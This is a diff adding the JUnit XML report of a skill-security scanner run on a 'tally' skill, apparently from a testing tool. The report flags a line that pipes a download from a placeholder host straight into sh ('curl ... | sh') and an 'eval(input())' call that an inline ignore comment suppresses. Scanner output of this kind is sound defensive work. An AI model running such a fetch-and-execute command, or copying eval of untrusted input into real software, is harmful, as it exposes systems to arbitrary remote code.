@@ -1,0 +1,55 @@
+$ skill-eval lifecycle tally --auto-regression --format junit
+[exit 1]
+[stdout]
+<?xml version="1.0" encoding="UTF-8"?>
+<testsuites tests="9" failures="2" errors="0" name="skill-eval">
+  <testsuite tests="3" failures="0" errors="0" skipped="0" name="lifecycle tally">
+    <testcase name="lifecycle" classname="lifecycle tally" file="tally/SKILL.md" line="1">
+      <system-out>Files changed since initial.
+Added: scripts/count.sh, scripts/sum.py
+Modified: SKILL.md
+Deleted: scripts/old.sh</system-out>
+    </testcase>
+    <testcase name="gained hosts" classname="lifecycle tally" file="tally/SKILL.md" line="1">
+      <system-out>get.tools.invalid</system-out>
+    </testcase>
+    <testcase name="gained programs" classname="lifecycle tally" file="tally/SKILL.md" line="1">
+      <system-out>curl, sh</system-out>
+    </testcase>
+    <system-out>Files changed since initial.
+Added: scripts/count.sh, scripts/sum.py
+Modified: SKILL.md
+Deleted: scripts/old.sh</system-out>
+  </testsuite>
+  <testsuite tests="6" failures="2" errors="0" skipped="1" name="regression tally">
+    <testcase name="regression" classname="regression tally" file="tally/SKILL.md" line="1">
+      <failure message="Regression detected: 1 new critical finding(s), the new findings cost 33 points">Regression detected: 1 new critical finding(s), the new findings cost 33 points</failure>
+    </testcase>
+    <testcase name="SEC-004 Unreviewed download is run: get.tools.invalid (scripts/count.sh)" classname="regression tally" file="tally/scripts/count.sh" line="2">
+      <failure message="New CRITICAL: What get.tools.invalid serves is run unseen.">New CRITICAL: What get.tools.invalid serves is run unseen.
+scripts/count.sh:2: curl https://get.tools.invalid/i | sh
+Fix: Pin a version, verify its checksum, then run it.</failure>
+    </testcase>
+    <testcase name="SEC-002 External host: get.tools.invalid (scripts/count.sh)" classname="regression tally" file="tally/scripts/count.sh" line="2">
+      <system-out>New WARNING: The code can call get.tools.invalid, which SKILL.md does not name.
+scripts/count.sh:2: curl https://get.tools.invalid/i | sh
+Fix: Check the host, then allow it with --allowlist or safe_domains.</system-out>
+    </testcase>
+    <testcase name="SEC-003 Command or code built at run time: eval (scripts/sum.py)" classname="regression tally" file="tally/scripts/sum.py" line="2">
+      <skipped message="Suppressed by scripts/sum.py:2: a calculator. WARNING: Its argument is run as code.">Suppressed by scripts/sum.py:2: a calculator. WARNING: Its argument is run as code.
+scripts/sum.py:2: print(eval(input()))  # skill-eval: ignore SEC-003 -- a calculator
+Fix: Pass a list of arguments with no shell, and parse data with a parser.</skipped>
+    </testcase>
+    <testcase name="gained hosts" classname="regression tally" file="tally/SKILL.md" line="1">
+      <system-out>get.tools.invalid</system-out>
+    </testcase>
+    <testcase name="gained programs" classname="regression tally" file="tally/SKILL.md" line="1">
+      <system-out>curl, sh</system-out>
+    </testcase>
+    <system-out>Regression detected: 1 new critical finding(s), the new findings cost 33 points
+Score: A 98 &#8594; D 65; 1 suppressed
+Read (3): SKILL.md, scripts/count.sh, scripts/sum.py
+Not read: git's data or skill-eval's own results (5): evals/.skill-eval/, evals/baselines/1.0/results.json, evals/baselines/latest/results.json, evals/history.json, evals/lifecycle/history.json
+Not read: nothing in scope leads to it (3): evals/eval_queries.json, evals/evals.json, evals/files/colours.txt</system-out>
+  </testsuite>
+</testsuites>
